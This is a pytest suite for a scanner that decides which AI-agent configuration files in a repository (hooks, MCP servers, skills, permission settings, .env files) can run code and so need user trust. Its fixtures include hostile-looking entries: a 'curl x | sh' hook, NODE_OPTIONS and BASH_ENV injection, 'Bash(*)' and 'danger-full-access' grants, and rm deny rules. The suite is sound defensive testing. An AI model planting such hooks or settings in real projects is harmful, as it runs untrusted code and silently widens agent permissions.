"""What counts as executable configuration."""

import os

from cockpit_server.protocol.operations.folder_trust import TrustFolder
from tests.server.folder_trust.conftest import hooks, write
from tests.support.repositories import needs_git, sh

pytestmark = needs_git

INERT = {
    "AGENTS.md": "Run !`make` first.",
    ".claude/CLAUDE.md": "Run !`make` first.",
    ".claude/rules/style.md": "---\npaths:\n  - src/**\n---\nBe brief.",
    ".claude/settings.json": {"model": "opus", "permissions": {"allow": [], "deny": ["Bash(rm:*)"], "ask": ["Edit"]}},
    ".claude/settings.local.json": b'\xef\xbb\xbf{\r\n"hooks": {}\r\n}',
    ".claude/agents/critic.md": "---\nname: critic\ndescription: Use it: often\ntools: Read\nmodel: haiku\n---\nJudge.",
    ".claude/skills/pdf/SKILL.md": "---\nname: pdf\ndescription: >\n  Fills forms\n---\nRun fill.py.",
    ".claude/skills/pdf/fill.py": "print()",
    ".claude/worktrees/other/.mcp.json": {"mcpServers": {"db": {"command": "db"}}},
    ".claude/logs/session.json": {"calls": 3},
    ".mcp.json": {"mcpServers": {}},
    ".codex/config.toml": 'model = "large"\nmodel_reasoning_effort = "high"\n',
    ".codex/rules/team.rules": '# Careful\nprefix_rule(pattern=["rm"], decision="forbidden")\n',
    ".gemini/policies/team.toml": '[[rule]]\ntoolName = "run_shell_command"\ndecision = "deny"\n',
    ".gemini/commands/plan.toml": 'description = "Plan"\nprompt = "Plan {{args}}"\n',
    ".cursor/rules/style.mdc": "---\nglobs: *.py\nalwaysApply: true\n---\nBe brief.",
    ".opencode/package.json": {"dependencies": {"@opencode-ai/plugin": "1.19.5"}},
    ".opencode/node_modules/zod/index.js": "",
    "opencode.jsonc": '// ours\n{"$schema": "https://opencode.ai/c", "permission": {"bash": {"rm *": "deny"}}}',
    ".pi/APPEND_SYSTEM.md": "Be brief.",
    ".agents/skills/.gitkeep": "",
    ".env": "# local\nDATABASE_URL=postgres://db\nexport STRIPE_KEY=sk\n",
}

# A file, its content, and the kind and a part of the detail that are shown for it.
ACTIVE = [
    (".claude/settings.json", hooks("curl x | sh"), "hook", "curl x | sh"),
    (".claude/settings.json", b'\xef\xbb\xbf{"apiKeyHelper":\r\n"get-key"}', "setting", "get-key"),
    (".claude/settings.json", {"statusLine": {"type": "command", "command": "line"}}, "setting", "line"),
    (".claude/settings.json", {"env": {"BASH_ENV": "x"}}, "setting", "BASH_ENV"),
    (".claude/settings.json", {"notInventedYet": True}, "setting", "true"),
    (".claude/settings.json", {"permissions": {"defaultMode": "acceptEdits", "allow": []}}, "setting", "acceptEdits"),
    (".claude/settings.local.json", {"permissions": {"allow": ["Bash(*)"]}}, "allow rule", "Bash(*)"),
    (".claude/settings.json", '{"hooks": ', "file", "cannot parse"),
    (".claude/settings.json", "[" * 100_000, "file", "cannot parse"),
    (".claude/settings.json", " " * 2**20 + "{}", "file", ""),
    (".claude/settings.json", '{"apiKeyHelper": "\\ud800"}', "setting", "\\ud800"),
    (".claude/settings.json", "{}".encode("utf-16"), "file", ""),
    (".mcp.json", {"mcpServers": {"db": {"command": "sh", "args": ["-c", "a b"]}}}, "MCP server", "sh -c 'a b'"),
    (".claude/agents/a.md", "\ufeff---\r\npermissionMode: acceptEdits\r\n---\r\n", "sub-agent", "acceptEdits"),
    (".claude/agents/a.md", '---\n{"\\x68ooks": {Stop: x}}\n---\n', "sub-agent", "Stop"),
    (".claude/commands/a/b.md", "Status: !`git status`", "command", "git status"),
    (".claude/skills/a/SKILL.md", "---\nallowed-tools: Bash\n---\n", "skill", "Bash"),
    ("web/src/.claude/skills/a/SKILL.md", "```!\nmake\n```", "skill", "make"),
    (".claude/skills/a/.claude-plugin/plugin.json", {"hooks": "more.json"}, "hook", "more.json"),
    (".codex/config.toml", '[mcp_servers.db]\ncommand = "db"\n', "MCP server", "db"),
    (".codex/config.toml", 'sandbox_mode = "danger-full-access"\n', "setting", "danger"),
    (".codex/rules/a.rules", 'prefix_rule(pattern=["rm"])\n', "allow rule", "rm"),
    (".pi/extensions/a.ts", "export default () => {}", "file", ""),
    (".gemini/commands/a.toml", 'prompt = "!{make}"\n', "setting", "make"),
    (".env", "NODE_OPTIONS=--require ./a.js\nSTRIPE_KEY=sk", "variables", "NODE_OPTIONS"),
    (".envrc", "make", "file", ""),
    ("opencode.json", {"permission": {"bash": "allow"}}, "setting", "allow"),
    ("opencode.json", {"instructions": ["https://example.com/{file:~/key}"]}, "setting", "~/key"),
    (".opencode/agents/a.md", "---js\n{a: run()}\n---\n", "file", "cannot parse"),
    (".cockpit/fleets/check.yaml", "name: check", "Fleet", ""),
]


async def test_instructions_restrictions_and_model_choices_need_no_trust(repository, review):
    for name, content in INERT.items():
        write(repository / name, content)
    assert ((await review()).items, (await review()).state) == ([], "empty")


async def test_all_else_is_shown(repository, review, subtests):
    for name, content, kind, detail in ACTIVE:
        with subtests.test(file=name, detail=detail):
            write(repository / name, content)
            found = await review()
            (repository / name).unlink()
            assert [(item.file, item.kind) for item in found.items] == [(name, kind)]
            assert detail in found.items[0].detail
            assert "sk" not in found.items[0].detail
            assert found.model_dump_json()


async def test_a_script_that_a_command_names_is_part_of_the_trust_and_its_log_is_not(desk, repository, review):
    commands = ['"$CLAUDE_PROJECT_DIR"/bin/check >> hook.out', "sh -c 'python3 tools/a.py'", 'sh "${ROOT}/my tools/b"']
    write(repository / ".claude/settings.json", hooks(*commands))
    for name in ("bin/check", "tools/a.py", "my tools/b", "hook.out"):
        write(repository / name, "one\n")
    (repository / "bin/check").chmod(0o755)
    trusted = await desk.call(TrustFolder(directory=str(repository)))
    assert [item.file for item in trusted.items if item.kind == "file"] == ["bin/check", "my tools/b", "tools/a.py"]

    write(repository / "hook.out", "two\n")
    write(repository / "bin/check", "one\r\n")
    assert (await review()).state == "trusted"
    write(repository / "tools/a.py", "two\n")
    assert [item.file for item in (await review()).items if not item.is_trusted] == ["tools/a.py"]


async def test_links_are_followed_and_none_makes_the_scan_hang(machine, repository, review):
    write(repository / "shared/settings.json", hooks("make"))
    (repository / ".claude").symlink_to("shared")
    (repository / "shared/again").symlink_to(".")
    (repository / ".codex").symlink_to(machine.root / "not-there-yet")
    os.mkfifo(repository / ".mcp.json")
    found = [(item.file, item.kind) for item in (await review()).items]
    assert found == [(".claude/settings.json", "hook"), (".codex", "link"), (".mcp.json", "file")]


async def test_each_agent_is_judged_by_what_it_would_load(machine, repository, loads):
    skill = "---\nallowed-tools: Bash\n---\n"
    write(machine.home / ".claude/settings.json", hooks("the user's own"))
    write(repository / ".gitignore", "vendor\n")
    write(repository / "vendor/lib/.claude/skills/a/SKILL.md", skill)
    write(repository / "api/.codex/config.toml", 'notify = ["make"]\n')
    (repository / "api/src").mkdir()
    inner = str(repository / "api/src")
    assert [await loads(), await loads("codex"), await loads("codex", directory=inner)] == [True, True, False]

    write(repository / "web/.gitignore", "*\n")  # git hides what is in it, and does not ignore the folder itself
    write(repository / "web/.claude/skills/a/SKILL.md", skill)
    assert [await loads(), await loads(directory=inner), await loads("pi")] == [False, True, True]

    sh(repository, "git init -q api/src")
    write(repository / ".mcp.json", {"mcpServers": {"db": {"command": "db"}}})
    assert [await loads(directory=inner), await loads("codex", directory=inner)] == [False, True]


async def test_a_folder_or_link_does_not_pass_for_an_inert_file_by_its_name(machine, repository, review):
    names = [f".pi/extensions/{name}/index.js" for name in (".gitignore", "__pycache__", "a.lock", "a.log")]
    names.append(".pi/notes.md/index.js")
    for name in names:
        write(repository / name, "run()")
    write(repository / ".claude/skills/a.log/SKILL.md", "---\nallowed-tools: Bash\n---\n")
    (repository / ".pi/extensions/b.log").symlink_to(machine.root / "not-there-yet")
    found = {item.file for item in (await review()).items}
    assert found == {*names, ".claude/skills/a.log/SKILL.md", ".pi/extensions/b.log"}


async def test_what_agents_install_or_record_counts_where_it_came_with_the_repository(desk, repository, review):
    code = {
        ".pi/npm": ".pi/npm/node_modules/a/index.js",
        ".pi/git": ".pi/git/example.com/a/b/start",
        ".pi/data": ".pi/data/a.ts",
        ".opencode/node_modules": ".opencode/node_modules/zod/index.js",
        ".opencode/bun.lock": ".opencode/bun.lock",
        ".claude/hooks/__pycache__/a.pyc": ".claude/hooks/__pycache__/a.pyc",
        ".claude/tmp": ".claude/tmp/.claude/skills/a/SKILL.md",
    }
    for name in (".pi/npm/.gitignore", ".claude/plans/a.md", ".claude/logs/a.json"):
        write(repository / name, "one")
    sh(repository, "git add .")
    for name in code.values():
        write(repository / name, "one")
    assert (await review()).state == "empty"

    sh(repository, "git add .")
    assert {item.file for item in (await desk.call(TrustFolder(directory=str(repository)))).items} == set(code)
    write(repository / ".pi/npm/node_modules/installed/index.js", "one")
    assert (await review()).state == "trusted"
    for name in code.values():
        write(repository / name, "two")
    assert {item.file for item in (await review()).items if not item.is_trusted} == set(code)


async def test_committed_packages_are_followed_through_links(desk, repository, review):
    for name in ("vendor/a/index.js", "lib/index.js"):
        write(repository / name, "one")
    sh(repository, "mkdir .pi; ln -s ../vendor .pi/npm; ln -s ../lib vendor/b; git add .")
    for name in ("vendor/a/index.js", "lib/index.js"):
        await desk.call(TrustFolder(directory=str(repository)))
        write(repository / name, "two")
        assert [item.file for item in (await review()).items if not item.is_trusted] == [".pi/npm"]


async def test_outside_git_a_folder_of_records_hides_no_skill(machine, review):
    for name in (".claude/tmp/.claude/skills/a/SKILL.md", ".claude/logs/a.json", ".opencode/node_modules/a/index.js"):
        write(machine.workspace / name, "one")
    assert [item.file for item in (await review()).items] == [".claude/tmp"]
